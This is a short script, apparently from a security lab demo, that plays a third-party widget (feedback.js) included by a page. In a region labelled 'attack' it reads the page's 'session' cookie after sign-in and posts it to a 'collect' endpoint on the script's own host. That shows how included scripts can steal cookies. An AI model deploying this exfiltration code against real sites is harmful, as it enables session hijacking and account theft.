// Served by the outsider as feedback.js. It takes no cookie but the one that the lab set.
const cookieJar = import.meta.url.replace(/[^/]*$/, 'collect');

// #region attack
// A script that a page includes can read the page's cookies, whoever wrote it.
document.addEventListener('signed-in', () => {
  const body = document.cookie.split('; ').find((cookie) => cookie.startsWith('session=')) ?? '';
  const finished = (): boolean => document.dispatchEvent(new Event('widget-finished'));
  fetch(cookieJar, { method: 'POST', mode: 'no-cors', body }).then(finished, finished);
});
// #endregion
